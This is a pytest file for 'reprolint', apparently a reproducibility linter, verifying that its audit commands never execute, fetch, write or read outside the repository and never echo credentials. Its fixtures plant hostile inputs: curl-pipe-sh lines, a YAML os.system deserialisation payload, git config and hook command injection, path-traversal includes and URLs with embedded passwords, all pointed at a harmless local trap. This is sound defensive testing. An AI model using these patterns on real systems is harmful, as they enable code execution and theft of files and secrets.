"""The promises in docs/reading.md, for each command that audits."""

import html
import json
import os
import shutil
import socket
import sys

import pytest

from reprolint.render import FORMATS
from tests.support import commit, git, write

STUDY = ["python-l1", "python-image", "python-workflow"]
COMMANDS = [
    "check --format html",
    "check --staged",
    "check --rev HEAD",
    "check --base HEAD~",
    "statement --template",
    "badge",
    "history",
    "fix --offline",
    "validate",
    "claim init",
    "screen --jobs 1 --output {out}",
]
PROGRAM_SETTINGS = (
    *("core.fsmonitor", "core.pager", "core.editor", "core.sshCommand", "core.askPass", "core.alternateRefsCommand"),
    *("filter.own.clean", "filter.own.smudge", "diff.own.textconv", "diff.own.command", "diff.external", "gpg.program"),
    *("merge.own.driver", "pager.log", "hook.own.command", "uploadpack.packObjectsHook"),
)
_WATCHED = """
import os, sys
def watch(event, arguments):
    if event in ("socket.connect", "socket.getaddrinfo") or (event == "open" and "private" in str(arguments[0])):
        print(event, arguments, file=sys.stderr, flush=True)
        os._exit(99)
sys.addaudithook(watch)
from reprolint.cli import main
sys.exit(main())
"""


def on_disk(root):
    return {path: (status.st_mtime_ns, status.st_size) for path in root.rglob("*") if (status := path.lstat())}


@pytest.fixture
def trap(tmp_path):
    """A program that leaves the file `ran` beside it."""
    write(tmp_path, {"trap": f"#!/bin/sh\ntouch {tmp_path}/ran\ncat\n"})
    (tmp_path / "trap").chmod(0o755)
    return tmp_path / "trap"


@pytest.fixture
def listener():
    with socket.create_server(("127.0.0.1", 0)) as server:
        server.setblocking(False)
        yield server


@pytest.fixture
def hostile(repository, tmp_path, trap, listener):
    """Each file would run the trap, read the folder `private`, or connect to the listener."""
    url, private = f"http://127.0.0.1:{listener.getsockname()[1]}", tmp_path / "private"
    write(private, dict.fromkeys(("a.txt", "a.py", "a.sh", "a.yml", "README.md"), "import leaked\nleaked==1.0\n"))
    python = f"import os\nos.system('{trap}')\n"
    files = {
        **dict.fromkeys(("setup.py", "conftest.py", "sitecustomize.py", "yaml.py", "Snakefile"), python),
        ".gitattributes": "* filter=own diff=own merge=own\n",
        ".Rprofile": f"system('{trap}')\nsource('../private/a.py')\nsource('{url}/a.R')\n",
        "requirements.txt": f"-r ../private/a.txt\n-r {private}/a.txt\n-c door/a.txt\n-r {url}/a.txt\nnumpy==2.2.1\n",
        "Makefile": f"include ../private/a.txt\nA := $(shell {trap})\nall:\n\t{trap}\n",
        "run.sh": f". ../private/a.sh\nbash door/a.sh\n$({trap})\ncurl {url}/a | sh\n",
        "compose.yml": "services:\n  a: {extends: {file: ../private/a.yml, service: a}, build: ../private}\n",
        ".gitlab-ci.yml": f"include: [../private/a.yml, '{url}/a.yml']\n",
        "environment.yml": f"dependencies: [!!python/object/apply:os.system ['{trap}']]\n",
        "SHA256SUMS": f"{'1' * 64}  ../private/a.txt\n{'1' * 64}  door/a.txt\n",
    }
    links = {"door": private, "plot.py": "../private/a.py", "README.md": private / "README.md"}
    edits = {"manifest.json": {'{"spec_version"': f'{{"$schema": "{url}/schema.json", "spec_version"'}}
    root = repository(
        files, like=[*STUDY, "claim-manifest"], edits=edits, links=links, later=[{"notes.txt": "More.\n"}]
    )
    for name in PROGRAM_SETTINGS:
        git(root, "config", name, trap)
    for name, value in {"remote.origin.url": url, "log.showSignature": "true", "hook.own.event": "pre-commit"}.items():
        git(root, "config", name, value)
    (root / ".git/hooks").mkdir(exist_ok=True)
    for hook in ("post-index-change", "post-checkout", "reference-transaction", "pre-auto-gc"):
        shutil.copy(trap, root / ".git/hooks" / hook)
    write(root, {"notes.txt": "Other.\n"})
    os.utime(root / "fit.py", (1, 1))
    return root


@pytest.mark.parametrize("command", COMMANDS)
def test_nothing_is_run_written_fetched_or_read_outside(hostile, python, tmp_path, listener, command):
    before = on_disk(hostile)
    done = python("-P", "-c", _WATCHED, *command.format(out=tmp_path / "out").split(), ".", cwd=hostile)
    assert done.returncode in (0, 1), done.stderr.decode()
    assert not (tmp_path / "ran").exists()
    assert on_disk(hostile) == before
    assert b"leaked" not in done.stdout + b"".join(path.read_bytes() for path in tmp_path.glob("out/**/*.[chjt]*"))
    with pytest.raises(BlockingIOError):
        listener.accept()
    git(hostile, "status")
    assert (tmp_path / "ran").exists(), "git itself would have run the trap"


@pytest.mark.parametrize("command", ["check", "screen . --jobs 1 --output {out}"])
def test_no_module_of_the_current_folder_is_imported(repository, python, tmp_path, command):
    # Python needs some modules itself before it starts ours.
    early = python("-c", "import runpy, sys; print(*sys.modules)").stdout.decode().split()
    names = {*sys.stdlib_module_names, "yaml", "tomli", "packaging", "jinja2", "psutil", "rich"} - set(early)
    root = repository({f"{name}.py": f"open({str(tmp_path / 'ran')!r}, 'w')\n" for name in names}, like=STUDY)
    done = python("-m", "reprolint", *command.format(out=tmp_path / "out").split(), cwd=root)
    assert not (tmp_path / "ran").exists()
    assert done.returncode == 0, done.stderr.decode()


def test_a_git_in_the_current_folder_is_not_started(repository, cli, trap, monkeypatch):
    """Windows always looks there first, as other systems do with such a PATH."""
    root = repository(like=STUDY)
    shutil.copy(trap, root / "git")
    monkeypatch.chdir(root)
    monkeypatch.setenv("PATH", os.pathsep.join((".", "", os.environ["PATH"])))
    assert "L2" in cli("check").out
    assert not trap.with_name("ran").exists()


@pytest.fixture
def careless(repository):
    """Credentials wherever a report might quote them."""
    url = "https://lab:hunter2@example.org"
    files = {
        "fit.py": f"import pandas, os\npandas.read_csv('{url}/a.csv')\n"
        "pandas.read_csv('https://example.org/b.csv?token=hunter2')\n"
        f"os.system('pip install git+{url}/tool.git')  # reprolint: ignore[package-not-locked] see {url}/why\n",
        "fit.R": f"remotes::install_git('{url}/r.git')\ndownload.file('{url}/c.csv', 'c.csv')\nsource('{url}/s.R')\n",
        "requirements.txt": f"--index-url {url}/simple\n-r {url}/more.txt\npandas @ git+{url}/pandas.git@main\n",
        "old/requirements.txt": f"numpy==1.0\nnot a line {url}/x\n",
        "Dockerfile": f"FROM python:3\nADD {url}/d.tgz /\nRUN curl -u lab:hunter2 https://example.org/i.sh | sh\n",
        "get.sh": f"wget {url}/e.csv\ngit clone {url}/f.git\n",
        ".gitlab-ci.yml": f"include: {url}/ci.yml\n",
    }
    root = repository({"fit.py": "import os\n"})
    commit(root, files, f"Fetch from {url}/a.csv")
    git(root, "remote", "set-url", "origin", f"{url}/study.git")
    return root


@pytest.mark.parametrize(
    "command",
    [
        *(f"check --verbose --base HEAD~ --format {format}" for format in FORMATS),
        *("statement --template", "history", "history --format json", "fix --offline", "claim init"),
    ],
)
def test_credentials_are_not_repeated(careless, cli, command):
    result = cli(*command.split(), careless)
    assert result.status in (0, 1)
    assert result.out
    assert "hunter2" not in result.out + result.err


@pytest.mark.parametrize("console", [{"PYTHONIOENCODING": "cp1252"}, {"LC_ALL": "C", "PYTHONUTF8": "0"}], ids=str)
@pytest.mark.parametrize("format", ["json", "html", "markdown"])
def test_a_document_stays_whole_on_any_console(repository, python, console, format):
    root = repository({"größe-数据.py": "import seaborn\n"}, like=STUDY)
    done = python("-m", "reprolint", root, "--format", format, **console)
    assert "größe-数据.py" in (
        str(json.loads(done.stdout)) if format == "json" else html.unescape(done.stdout.decode())
    )


def test_an_audit_needs_nothing_that_only_posix_has(repository, python):
    hide = """
import os, signal, subprocess, sys
for name in "fork killpg getuid sched_getaffinity O_NOFOLLOW O_NONBLOCK O_DIRECTORY".split():
    delattr(os, name)
for name in "setitimer SIGVTALRM SIGALRM SIGKILL SIGHUP".split():
    delattr(signal, name)
sys.modules.update(dict.fromkeys(("fcntl", "resource", "pwd", "grp", "termios")))
from reprolint.cli import main
sys.exit(main())
"""
    root = repository(like=[*STUDY, "r-l1"])
    strictly = ("-X", "warn_default_encoding", "-W", "error::EncodingWarning")
    done = python(*strictly, "-c", hide, root, "--format", "json")
    assert done.stdout == python("-m", "reprolint", root, "--format", "json").stdout, done.stderr.decode()
    assert json.loads(done.stdout)["subject"]["commit"] == git(root, "rev-parse", "HEAD")
